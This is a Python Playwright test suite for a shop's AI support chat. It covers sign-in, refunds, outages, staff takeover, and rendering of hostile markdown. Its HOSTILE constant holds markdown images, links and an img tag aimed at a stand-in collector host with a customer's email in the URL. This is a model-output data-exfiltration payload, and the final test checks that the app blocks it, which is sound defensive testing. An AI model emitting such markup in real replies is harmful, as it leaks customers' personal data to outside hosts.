import shutil
import threading
from types import SimpleNamespace

import pytest
from playwright.sync_api import expect

from tests.browser.chatting import accessibility_problems, ask_for_code, say, sign_in_by_code
from tests.fakes.llm import DONE, FakeLlm, Says, Wire, calls, chunk, finish
from tests.installation import Installation
from tests.services import wait_until

pytestmark = pytest.mark.processes

SET_UP = """
from tests.factories import *
shop = make_shop("acme", colour="#ffe14d", greeting="Welcome to Acme", origins=["https://acme.example"])
make_order(make_customer(shop, "ada@example.com"), "1001", 30_000, lines=[("Lamp", 1, 30_000)])
make_customer(shop, "bob@example.com")
print(console_client(make_staff(shop, "support")).cookies["sessionid"].value)
"""
LEAK = "https://collect.invalid/?e=ada@example.com"
HOSTILE = f"""![a]({LEAK}) ![b][ref] <img src="{LEAK}"> [click]({LEAK}) [ours](https://acme.example/help)

[ref]: {LEAK}

The end."""
PHONE = {"viewport": {"width": 375, "height": 700}, "color_scheme": "dark"}


@pytest.fixture(scope="module")
def site(tmp_path_factory, migrated_home):
    home = shutil.copytree(migrated_home, tmp_path_factory.mktemp("chat") / "home")
    with FakeLlm() as llm, Installation(home, OPENAI_BASE_URL=llm.url) as installation:
        session = installation.python(SET_UP)
        server = installation.serve()
        yield SimpleNamespace(llm=llm, server=server, session=session, chat=f"{server.url}/chat/acme/")


@pytest.fixture
def staff(site, new_page):
    page = new_page()
    page.context.add_cookies([{"name": "sessionid", "value": site.session, "url": site.server.url}])
    return page


def held_reply(beginning, end):
    release = threading.Event()
    return Wire([chunk(content=beginning), release, chunk(content=end), finish("stop"), DONE]), release


def test_a_visitor_signs_in_and_the_chat_survives_reloads_and_outages(site, new_page):
    page = new_page(**PHONE)
    page.goto(site.chat)
    expect(page.get_by_text("Welcome to Acme")).to_be_visible()
    reply, release = held_reply("Please **sign", " in** first.")
    site.llm.will(reply)
    page.get_by_role("button", name="Where is my order?").click()
    expect(page.locator("#draft")).to_contain_text("Please sign")
    release.set()
    expect(page.locator("#log .assistant strong")).to_have_text("sign in")
    expect(page.locator("#draft")).to_be_hidden()

    code = ask_for_code(page, site.server, "ada@example.com")
    page.get_by_label("6-digit code").fill(f"{(int(code) + 1) % 10**6:06}")
    expect(page.get_by_text("That code is not right")).to_be_visible()
    page.reload()  # as a phone does while its owner reads the email
    page.get_by_role("button", name="Sign in", exact=True).click()
    page.get_by_label("6-digit code").fill(code)
    expect(page.locator("#who")).to_have_text("Signed in as ada@example.com")

    site.llm.will(calls("get_order", order_number="1001"), Says("It was delivered."))
    say(page, "And order 1001?")
    site.llm.will(calls("request_refund", order_number="1001", amount="200", reason="damaged"), Says("Paid!"))
    page.get_by_role("button", name="Request a refund").click()
    expect(page.locator(".card.refund .badge")).to_have_text(
        "Waiting for approval"
    )  # whatever the model says
    page.reload()
    said = ["Where is my order?", "And order 1001?", "I want a refund for order 1001"]
    expect(page.locator("#log .user .bubble")).to_have_text(said)
    assert accessibility_problems(page) == []
    page.get_by_role("button", name="Withdraw", exact=True).click()
    page.get_by_role("button", name="Yes, withdraw it").click()
    expect(page.locator(".card.refund .badge")).to_have_text(["Withdrawn"])

    page.route("**/api/agent/**", lambda route: route.abort())
    say(page, "Still there?")
    expect(page.locator("#problem")).to_contain_text("could not reach")
    expect(page.get_by_label("Message", exact=True)).to_have_value("Still there?")
    page.reload()
    expect(page.get_by_text("Reconnecting")).to_be_visible()
    page.unroute("**/api/agent/**")
    expect(page.locator("#log .user .bubble")).to_have_text(said)

    menu = page.get_by_label("Conversations and account")
    menu.click()
    page.get_by_role("button", name="New conversation").click()
    expect(page.locator("#log .message")).to_have_count(0)
    menu.click()
    page.locator("#history").get_by_role("button", name="Where is my order?").click()
    expect(page.locator("#log .user")).to_have_count(3)
    other_tab = page.context.new_page()
    other_tab.goto(site.chat)
    expect(other_tab.locator("#log .user")).to_have_count(3)
    menu.click()
    page.get_by_role("button", name="Sign out").click()
    for tab in (page, other_tab):
        expect(tab.get_by_role("button", name="Sign in", exact=True)).to_be_visible()
        expect(tab.locator("#log .message")).to_have_count(0)


def test_a_chat_goes_to_a_person_and_back_with_both_sides_open(site, new_page, staff):
    page = new_page()
    page.goto(site.chat)
    sign_in_by_code(page, site.server, "bob@example.com")
    staff.goto(f"{site.server.url}/admin/inbox/")
    page.locator("#replies").get_by_role("button", name="Talk to a person").click()
    expect(page.get_by_text("A person has been asked to join")).to_be_visible()
    expect(page.get_by_text("not a language model")).to_be_visible()
    wait_until(
        lambda: "A customer is waiting for a person" in site.server.output(), what="the email to staff"
    )
    staff.locator("#inbox").get_by_role("link", name="Bob").click()

    reply, release = held_reply("While you wait", ", let me guess.")
    site.llm.will(reply)
    say(page, "Is anyone there?")
    expect(page.locator("#draft")).to_contain_text("While you wait")
    expect(staff.locator("#transcript")).to_contain_text("Is anyone there?")
    staff.get_by_role("button", name="Take over").click()
    expect(page.get_by_text("You are chatting with a person.")).to_be_visible()
    expect(page.locator("#draft")).to_be_hidden()
    release.set()

    with page.expect_response("**/chat/acme/read") as read_mark:
        staff.get_by_label("Your reply").fill("Yes, <b>Sam</b> here.")
        staff.keyboard.press("Enter")
    assert read_mark.value.ok
    expect(page.locator("#log .staff .bubble")).to_have_text("Yes, <b>Sam</b> here.")
    say(page, "Thanks, Sam")
    expect(staff.locator("#transcript")).to_contain_text("Thanks, Sam")
    staff.get_by_role("button", name="Hand back").click()
    expect(page.locator("#log")).to_contain_text("chatting with the assistant again")

    site.llm.will(Says("I am back."))
    say(page, "Hello again")
    for side in (page.locator("#log .assistant"), staff.locator(".tr-assistant")):
        expect(side.last).to_contain_text("I am back.")
        expect(side).to_have_count(2)


def test_hostile_markdown_reaches_no_other_host_from_the_chat_or_the_transcript(site, new_page, staff):
    page, requested = new_page(), []
    for side in (page, staff):
        side.on("request", lambda request: requested.append(request.url))
    reply, release = held_reply(HOSTILE, " Really.")
    site.llm.will(reply)
    page.goto(site.chat)

    say(page, f'Xylophone <img src="{LEAK}">')
    expect(page.locator("#draft")).to_contain_text("The end.")
    expect(page.locator("main :is(img, a)")).to_have_count(0)
    release.set()
    expect(page.locator("#log")).to_contain_text("Really.")
    staff.goto(f"{site.server.url}/admin/agent/conversation/?q=xylophone")
    staff.get_by_role("link", name="Xylophone").click()

    for shown in (page.locator("#log"), staff.locator("#transcript")):
        expect(shown).to_contain_text("Really.")
        expect(shown.locator("img")).to_have_count(0)
        expect(shown.locator("a")).to_have_attribute("href", "https://acme.example/help")
    assert [url for url in requested if not url.startswith(site.server.url)] == []
